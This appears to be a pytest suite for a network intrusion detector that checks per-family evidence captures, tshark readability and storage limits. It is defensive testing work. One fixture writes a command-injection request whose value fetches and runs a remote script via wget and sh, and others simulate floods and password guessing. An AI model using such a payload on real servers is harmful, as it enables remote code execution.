"""Evidence captures, as tshark reads them."""

import json
import re
import stat
import subprocess
import threading

import msgspec
import pytest
from scapy.layers.inet import IP, TCP
from scapy.layers.l2 import Ether

from rimewatch.capture.evidence import store, writer
from rimewatch.capture.evidence.settings import EvidenceSettings
from rimewatch.cli import main
from rimewatch.daemon.evidence import Evidence
from rimewatch.detect.registry import family_names
from rimewatch.eve import timestamp
from rimewatch.meter.decode import Decoder
from rimewatch.meter.layout import SECOND
from rimewatch.output import notes
from rimewatch.output.sink import Origin
from rimewatch.views.advice import wireshark_filter
from rimewatch.views.alert import Alert
from rimewatch_trainer.simulator import Scene
from rimewatch_trainer.simulator import plain_attacks as attacks
from rimewatch_trainer.simulator.corpus import SCENARIOS, write_capture
from tests.detect import test_spoof as spoof
from tests.detect.plant import test_without_ip as without_ip
from tests.golden.outputs import CASES
from tests.support import industrial as wire
from tests.support.captures import START, at, frames, write_pcap
from tests.support.disks import small_disk
from tests.support.lan import stamped
from tests.support.needs import need_tools
from tests.support.schema import conforming


@pytest.fixture
def replay(tmp_path, capsys):
    def replay(capture, *words):
        """The last alert of each incident, with its file."""
        capsys.readouterr()
        assert main(["replay", *map(str, (capture, "--json", "--evidence", tmp_path / "kept", *words))]) == 0
        alerts = [conforming(json.loads(line)) for line in capsys.readouterr().out.splitlines()]
        last = {alert["rimewatch"]["incident"]: alert for alert in alerts}
        return [(alert, tmp_path / "kept" / alert["rimewatch"]["evidence"]) for alert in last.values()]

    return replay


def shown(path, display_filter="frame", field="frame.time_epoch"):
    need_tools("tshark")
    command = "tshark", "-n", "-r", path, "-Y", display_filter, "-T", "fields", "-e", field
    return subprocess.run(command, check=True, capture_output=True, text=True).stdout.split()


def golden(name):
    return lambda _: CASES / f"{name}.pcap.gz"


def simulated(name):
    [scenario] = (each for each in SCENARIOS if each.name == name)
    return lambda folder: folder / write_capture(scenario, folder, 1, 0)["file"]


def on_the_lan(make):
    return lambda folder: write_pcap(folder / "lan.pcap", stamped(make()))


def written(packets):
    return lambda folder: write_pcap(folder / "written.pcap", sorted(packets))


def visit(server, path):
    line = wire.Line("", server=server, port=80)
    for side, flags in (0, "S"), (1, "SA"):
        line.send(side, b"", flags).sequence[side] += 1
    return line.exchange((b"GET %b HTTP/1.1\r\nHost: a\r\n\r\n" % path, b"HTTP/1.1 200 OK\r\n\r\n")).packets


LISTED = "203.0.113.9"
FAMILIES = [  # with a filter of our own for the offending packets
    ("scan", golden("scan"), "tcp.flags == 2 || arp"),
    ("flood", golden("flood"), "icmp.type == 8"),
    ("slow_dos", golden("slow_dos"), "tcp.dstport == 80 && tcp.len > 0"),
    ("brute_force", golden("logins"), "tcp.len > 0"),
    ("arp_spoof", golden("arp_spoof"), "arp.opcode == 2"),
    ("anomaly", golden("anomaly"), "tcp.dstport == 502"),
    ("ics_command", golden("ics_command"), "s7comm.param.func == 0x29"),
    ("ics_command", written(without_ip.setting(without_ip.RESET)), "pn_dcp.suboption_control == 6"),
    ("ics_command", written(without_ip.FORGED["one message with the next state"][2]), "goose.stNum == 51"),
    ("exploit", written(visit("10.1.0.21", b"/ping?ip=1;wget+http://10.1.0.9/a;sh+a")), "tcp.len > 0"),
    ("indicator", written(visit(LISTED, b"/")), "tcp.flags == 2"),
    ("tunnel", simulated("dns_tunnel_upload"), "dns.qry.name.len > 50"),
    ("tunnel", simulated("icmp_tunnel_packets"), "icmp && ip.len > 100"),
    ("c2", simulated("made_up_domains_burst"), "dns.flags.rcode == 3"),
    ("c2", simulated("beacon_calls"), "tcp.len > 0"),
    ("malfunction", simulated("stale_password_often"), "tcp.len > 0"),
    ("spoof", on_the_lan(spoof.ATTACKS["dhcp: answers first"][1]), "dhcp.option.dhcp == 2"),
    ("spoof", on_the_lan(lambda: spoof.each_of(spoof.clients(70, b""), spoof.offered)), "dhcp.option.dhcp == 1"),
]


def test_every_family_is_tried():
    assert {family for family, _, _ in FAMILIES} == family_names()


@pytest.mark.parametrize(("family", "capture", "offending"), FAMILIES)
def test_an_alerts_filter_finds_its_packets_from_before_it_opened(family, capture, offending, replay, tmp_path):
    (listed := tmp_path / "bad.txt").write_text(LISTED)
    options = ["--indicators", listed] * (family == "indicator")
    if (normal := CASES / f"{family}.learn.pcap.gz").exists():
        options = ["--baseline", tmp_path / "baseline.json"]
        assert main(["learn", str(normal), "-o", str(options[1])]) == 0
    alert, path = next(each for each in replay(capture(tmp_path), *options) if each[0]["rimewatch"]["family"] == family)
    typed = msgspec.convert(alert, Alert)
    times = [float(each) for each in shown(path, f"{wireshark_filter(typed)} && ({offending})")]
    assert times == sorted(times) and times[0] <= typed.end
    assert float(shown(path)[0]) <= typed.start
    assert [stat.S_IMODE(each.stat().st_mode) & 0o027 for each in (path, path.parent)] == [0, 0]
    note = notes.note(alert, Origin("pi"))
    assert not re.search(r"Rimewatch|0\.0\.0\.0", note.title) and any("What to do" in line for line in note.lines)


def test_passwords_are_kept_only_on_request(replay, tmp_path):
    scene = attacks.Stage()
    attacks.play(scene, "Telnet guessing over an hour", rate=1)
    scene.write(tmp_path / "guessing.pcap")
    assert b"guess1" in (tmp_path / "guessing.pcap").read_bytes()
    [(_, path)] = replay(tmp_path / "guessing.pcap")
    assert b"guess" not in path.read_bytes()[200:] and b"root" not in path.read_bytes()
    (tmp_path / "c.yaml").write_text("evidence: {payloads: true}")
    [(_, path)] = replay(tmp_path / "guessing.pcap", "--config", tmp_path / "c.yaml")
    assert b"guess1" in path.read_bytes()


def test_a_flood_stays_in_its_cap_and_erases_no_slow_scan(replay, tmp_path):
    scene = attacks.Stage()
    scanner, target = scene.hosts(2)
    for number in range(40_000):  # more than both rings hold
        attacks.raw(attacks.SYN, source=Scene.remote)(scene, number, 3 + number / 20_000)
    for port in range(1, 200):
        scene.tcp(scanner, target, port, port if port < 3 else 3 + port).refused()
    scene.write(tmp_path / "both.pcap")
    paths = {alert["rimewatch"]["family"]: path for alert, path in replay(tmp_path / "both.pcap")}
    assert 64 << 10 < paths["flood"].stat().st_size <= 256 << 10
    assert shown(paths["scan"], "tcp.flags == 2", "tcp.dstport") == [str(port) for port in range(1, 200)]


class Session:
    """A client that polls a controller all along, and whose commands a made-up family reports."""

    def __init__(self, folder, **settings):
        self.evidence = Evidence(folder, EvidenceSettings(**settings), rotates=True, live=True)
        self.ends = Ether(src="02:00:00:00:00:01", dst="02:00:00:00:00:02") / IP(src="10.0.0.1", dst="10.0.0.2")
        self.now = 0

    def send(self, function, times=1, vlan=0):
        frame = bytes(self.ends / TCP(sport=50000, dport=502, flags="PA") / bytes([0, 1, 0, 0, 0, 2, 1, function]))
        batch = frames(at(self.now + number / 100, frame) for number in range(times))
        batch.index["vlan"] = vlan
        self.now += times / 100
        packets = Decoder(drop_copies=False).decode(batch)
        packets["harmless"] = packets["captured"]
        self.evidence.keep(batch, packets)

    def alert(self, state, severity, incident="ab", family="toy", flush=True):
        now = timestamp((START + self.now) * SECOND)
        ours = {"family": family, "incident": incident, "state": state, "start": now, "end": now}
        alert = {"timestamp": now, "src_ip": "10.0.0.1", "dest_ip": "10.0.0.2", "proto": "TCP", "dest_port": 502}
        alert["alert"] = {"signature": "toy", "signature_id": 1, "severity": severity}
        alert["rimewatch"] = ours | {"sources": 1, "targets": 1}
        self.evidence.note(alert)
        self.evidence.advance(0)
        if flush:
            self.evidence.flush()
        return alert["rimewatch"].get("evidence")


def test_hours_of_polling_leave_room_for_the_command_that_raises_the_severity(tmp_path):
    session = Session(tmp_path, incident_kb=64)
    session.send(3, 20_000)
    session.send(6, vlan=7)
    name = session.alert("open", 2)
    for _ in range(30):
        session.send(3, 1000)
        session.alert("update", 2)
    session.send(8)
    session.alert("update", 1)
    assert (tmp_path / name).stat().st_size <= 64 << 10
    assert len(shown(tmp_path / name, "tcp.payload[7] == 8 || (tcp.payload[7] == 6 && vlan.id == 7)")) == 2


def test_a_storm_of_incidents_stops_at_the_days_allowance_and_says_so(tmp_path):
    session = Session(tmp_path, max_mb=1)
    session.send(3, 2000)
    names = [session.alert("open", 3, f"{number:x}") for number in range(150)]
    assert 30 < len(list(filter(None, names))) == len(list(tmp_path.iterdir())) < 150
    assert sum(path.stat().st_blocks for path in tmp_path.iterdir()) * 512 <= 1 << 20
    assert "evidence.max_mb" in session.evidence.trouble()


def test_a_full_disk_is_a_trouble_and_leaves_a_readable_file(tmp_path):
    with small_disk(tmp_path, "12k"):
        session = Session(tmp_path)
        session.send(3, 2000)
        name = session.alert("open", 2)
        assert shown(tmp_path / name) == [] and "No space left" in session.evidence.trouble()


def test_a_disk_that_hangs_holds_up_no_alert_and_one_family_cannot_fill_the_queue(tmp_path, monkeypatch):
    released, write_all = threading.Event(), store.write_all
    monkeypatch.setattr(store, "write_all", lambda *given: (released.wait(60), write_all(*given)))
    monkeypatch.setattr(writer, "MAX_WAITING", 400_000)
    session = Session(tmp_path)
    session.send(3, 2000)
    scans = [session.alert("open", 3, f"{number:x}", "scan", flush=False) for number in range(10)]
    session.send(8)
    stop = session.alert("open", 1, "ff", "ics_command", flush=False)
    assert sum(path.stat().st_size for path in tmp_path.iterdir()) == 0
    assert "too slow" in session.evidence.trouble() and session.evidence.counters()["lost"] >= scans.count(None) > 0
    released.set()
    session.evidence.flush()
    assert {path.name for path in tmp_path.iterdir()} == {stop, *scans} - {None}
    assert len(shown(tmp_path / stop, "tcp.payload[7] == 8")) == 1
